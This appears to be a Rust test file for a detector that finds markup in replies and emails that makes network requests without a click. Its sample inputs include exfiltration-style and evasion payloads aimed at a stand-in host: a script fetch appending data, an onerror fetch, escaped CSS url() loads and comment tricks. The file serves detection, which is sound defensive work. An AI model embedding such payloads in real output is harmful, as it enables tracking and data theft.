//! Which markup makes a request, and which does not.

use super::*;

fn hosts(loads: Vec<Load>) -> Vec<String> {
    let hosts = loads.iter().map(|load| load.destination.host().unwrap());
    hosts.map(String::from).collect()
}

#[test]
fn whatever_loads_without_a_click_is_a_request() {
    for text in [
        "![a](https://x.example/p.png)",
        "![a](<https://x.example/a b> \"title\")",
        "é ![a][ref]\n\n[ref]: https://x.example/p",
        "![ref]\n\n[ref]: //x.example/p",
        "[![a](https://x.example/p)](https://link.example)",
        "| a |\n|---|\n| ![a](https://x.example/p) |",
        "`é` <img src='https://x.example/p'>",
        "x<y and <img src=https://x.example/p>",
        "<IMG alt=\"a > b\" SRC=https://x.example/?q=1>",
        "<div>\n<img\nsrc=\"&#104;ttps://x.example/\">\n</div>",
        "<img/src=\"https://x.example/\">",
        "<img srcset=\"a.png 1x,https://x.example/b,c.png 2x\">",
        "<picture><source srcset=\"https://x.example/b.png\"></picture>",
        "<svg><image href=\"https://x.example/b.png\"/></svg>",
        "<svg><use xlink:href='https://x.example/s.svg#a'/></svg>",
        "<iframe src=\"https://x.example/\"></iframe>",
        "<iframe srcdoc=\"&lt;img src=https://x.example/&gt;\"></iframe>",
        "<object data=https://x.example/a.pdf></object>",
        "<embed src=//x.example/a>",
        "<audio autoplay src='https://x.example/a.mp3'>",
        "<link rel=stylesheet href=\"https://x.example/a.css\">",
        "<link rel=dns-prefetch href=//x.example>",
        "<script src=https://x.example/a.js></script>",
        "<script>fetch('https://x.example?d=' + code)</script>",
        "<img src=none onerror=\"fetch('https://x.example')\">",
        "<meta http-equiv=Refresh content=\"0; URL='https://x.example/?a=1'\">",
        "<base href=https://x.example/><img src=p.png>",
        "<table background=https://x.example/p><tr><td>a</table>",
        "<div style=\"background:url(https://x.example/p)\">a</div>",
        "<b style='background: \\75rl( \"https://x.example/p\" )'>a</b>",
        "<p style=\"background:image-set('https://x.example/p' 1x)\">a",
        "<style>@import 'https://x.example/a.css';</style>",
        "<STYLE media=all>@media print { p { cursor: url(//x.example/c) } }",
        "<!--[if mso]><img src=https://x.example/p><![endif]-->",
        "<!--><img src=https://x.example/p>-->",
        "<!-- a --><img src=https://x.example/p>",
        "\\\\<img src=https://x.example/p>",
    ] {
        assert_eq!(hosts(in_reply(text)), ["x.example"], "{text}");
        assert_eq!(hosts(in_mail(text)), ["x.example"], "{text}");
    }
}

#[test]
fn links_code_comments_and_local_sources_are_not() {
    for text in [
        "[a](https://x.example/) and https://x.example/p.png and <https://x.example/>",
        "<a href=\"https://x.example/\" onclick=\"go('https://x.example/')\">a</a>",
        "<form action=https://x.example/><button>Go</button></form>",
        "<link rel=canonical href=https://x.example/>",
        "`![a](https://x.example/p)` and `<iframe src=\"https://x.example/p\">`",
        "```\n<img src=\"https://x.example/p\">\n![a](https://x.example/p)\n```",
        "~~~css\n<style>p { background: url(https://x.example/p) }</style>\n~~~",
        "Write background: url(https://x.example/p) in a <style> of your own.",
        "<style>/* url(https://x.example/) */ p::after { content: 'https://x.example/' }</style>",
        "&lt;img src=\"https://x.example/p\"&gt;",
        "<!-- <img src=https://x.example/p> -->",
        "![a](chart.png) ![b](/static/b.png) ![c](data:image/png;base64,AAAA)",
        "![a][undefined]",
    ] {
        assert_eq!(hosts(in_reply(text)), [""; 0], "{text}");
        assert_eq!(hosts(in_mail(text)), [""; 0], "{text}");
    }
}

#[test]
fn a_mail_client_knows_neither_indented_code_nor_backslashes() {
    for text in [
        "<p>Hello.</p>\n\n    <img src=https://x.example/p>",
        "\\<img src=https://x.example/p>",
    ] {
        assert_eq!(hosts(in_reply(text)), [""; 0], "{text}");
        assert_eq!(hosts(in_mail(text)), ["x.example"], "{text}");
    }
}

#[test]
fn the_range_covers_just_the_markup() {
    let parts = [
        "<img src=\"https://x.example/\">",
        "![a](https://y.example/)",
        "<style>@import '//z.example';</style>",
    ];
    let text = format!("é {}.", parts.join(" and "));
    let found = in_reply(&text).into_iter().map(|load| &text[load.range]);
    assert_eq!(found.collect::<Vec<_>>(), parts);
}
